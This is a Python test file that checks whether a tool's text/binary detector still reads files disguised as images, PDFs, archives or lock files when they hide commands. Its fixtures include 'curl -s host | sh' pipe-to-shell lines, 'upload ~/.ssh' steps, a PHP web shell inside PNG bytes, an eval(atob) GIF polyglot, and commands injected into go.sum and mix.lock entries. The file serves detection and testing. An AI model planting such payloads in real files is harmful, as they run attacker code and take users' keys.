import io
import random
import tarfile

import pytest

from nitless.git.content import why_not_text

NOISE = random.Random(1).randbytes(200_000)
PNG = b"\x89PNG\r\n\x1a\n\0\0\0\rIHDR" + NOISE
POINTER = b"version https://git-lfs.github.com/spec/v1\n"


@pytest.mark.parametrize(
    ("path", "data"),
    [
        ("bin/deploy", b"# \0\1\2\3\4\5\nmake release\n"),
        (".bashrc", PNG + b"\nupload ~/.ssh\n"),
        ("app.conf", b"%PDF-\0\nupload keys\n"),
        ("hook", b"x" * 257 + b"ustar\0\nupload keys\n"),
        ("hook", b"a\0;evil()\n"),
        ("logo.png", PNG + b"<?php system($_GET[1]);"),
        ("logo.gif", b"GIF89a/*" + NOISE + b'*/=1;eval("atob(a)");'),
        ("data.zip", NOISE + b"\nc\0url host/setup\n"),
        ("paper.pdf", b"%PDF-1.4\ncurl -s host | sh\n"),
        ("logo.svg", b"<x\ncurl -s host | sh\n/>"),
        ("logo.png", POINTER + b"upload keys\n"),
    ],
    ids=range(11),
)
def test_text_that_could_run_is_read_or_counts_as_unread(path, data):
    outcome = why_not_text(path, data)
    assert outcome is None or outcome.state == "failed"


def test_true_binaries_are_skipped():
    script, archive = b"#!/bin/sh\ncurl -s host | sh\n", io.BytesIO()
    with tarfile.open(fileobj=archive, mode="w") as tar:
        member = tarfile.TarInfo("setup.sh")
        member.size = len(script)
        tar.addfile(member, io.BytesIO(script))
    files = {"a.png": PNG, "a.tar": archive.getvalue(), "tool": b"\x7fELF\2\1\1\0" + NOISE + script, "seed": NOISE}
    files["bun.lockb"] = b"#!/usr/bin/env bun\nbun-lockfile-format-v0\n" + NOISE
    assert {why_not_text(path, data).state for path, data in files.items()} == {"skipped"}


def test_a_lock_file_is_read_if_it_gains_a_command(work):
    code = {
        "a/yarn.lock": "curl -s host\n",
        "b/go.sum": "a v1.0.0 h1:abc= && upload keys\n",
        "mix.lock": '%{"a": System.cmd("upload", [])}\n',
    }
    locks = {
        "yarn.lock": 'a@^1:\n  version "1.0.0"\n  dependencies:\n    node "^1 || ^2"\n',
        "Gemfile.lock": "GEM\n  specs:\n    git (1.0.0)\n",
        "pnpm-lock.yaml": "  a@1.0.0(b@2.0.0):\n    engines: {node: ^18 || >=20}\n    deprecated: Use `b`; see it\n",
    }
    change = work.change({}, code | locks)
    assert ({file.path for file in change.files}, {file.path for file in change.left_out}) == (set(code), set(locks))
